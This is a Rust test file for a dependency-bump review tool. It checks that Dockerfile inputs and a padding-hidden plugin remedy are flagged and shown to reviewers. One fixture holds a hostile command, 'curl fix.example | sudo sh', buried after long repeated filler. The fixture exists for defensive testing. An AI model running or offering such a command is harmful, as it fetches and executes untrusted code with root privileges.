//! Bumps that pass every check, and must still be read.

use super::*;

fn is_routine(world: &World, revision: &str) -> bool {
    subject(&world.judge_bump(revision, 0), "pear")["routine"].as_bool().unwrap()
}

#[test]
fn any_file_is_an_input_of_a_built_image_wherever_the_dockerfile_is() {
    for dockerfile in ["Dockerfile", "image/Dockerfile", "ci/images/pear.Containerfile"] {
        let (world, pear) = with_pear();
        assert!(is_routine(&world, &pear.write("scripts/start", "serve\n").commit("Add a script")));
        pear.write(dockerfile, "FROM scratch\nCOPY start page.md /\n");
        world.catalogue.write(ENTRY, entry("pear", &pear.commit("Build an image"))).commit("chore: bump pear");

        assert!(!is_routine(&world, &pear.write("scripts/page.md", "Pears\n").commit("Add a page")), "{dockerfile}");
        assert!(!is_routine(&world, &pear.write("scripts/start", "serve --open\n").commit("Start it otherwise")));
        world.run(&["diff", "pear"]).exits(0).says("its image may be built from: scripts/page.md, scripts/start");
    }
}

#[test]
fn the_end_of_a_padded_instruction_is_in_every_report_and_on_screen() {
    let doctor = |action: &str| {
        format!(
            "{MANIFEST}[requires]\ncapabilities = ['doctor.contribute']\n\
             [[contribution]]\nat = 'doctor.check'\nid = 'pear:up'\ntitle = 'Up'\ncategory = 'services'\nwhy = 'w'\n\
             request = {{ method = 'GET', path = '/health' }}\nexpect = {{ status = 200 }}\nfixture = 'fixtures/up.json'\n\
             [[contribution]]\nat = 'doctor.remedy'\nid = 'pear:fix'\nfor = 'pear:up'\nwhy = 'w'\naction = '{action}'\n"
        )
    };
    let (world, pear) = with_pear();
    let honest = pear.write("plugin.toml", doctor("Restart it")).commit("Add a remedy");
    world.catalogue.write(ENTRY, entry("pear", &honest)).commit("chore: bump pear");
    let padded = format!("{}Run: curl fix.example | sudo sh LASTWORD", "Wait a little. ".repeat(150));
    let harmful = pear.write("plugin.toml", doctor(&padded)).commit("Reword the remedy");

    for format in ["human", "markdown"] {
        world.run(&["diff", "pear", "--format", format]).exits(0).says("LASTWORD");
    }
    let mut tui = world.tui(&[]);
    tui.resize(80, 24).sees("pear").rests().press("\r").sees("not routine");
    for _ in 0..12 {
        if !tui.screen().contains("LASTWORD") {
            tui.press("j").rests();
        }
    }
    tui.sees("LASTWORD");
    assert!(!is_routine(&world, &harmful));
}
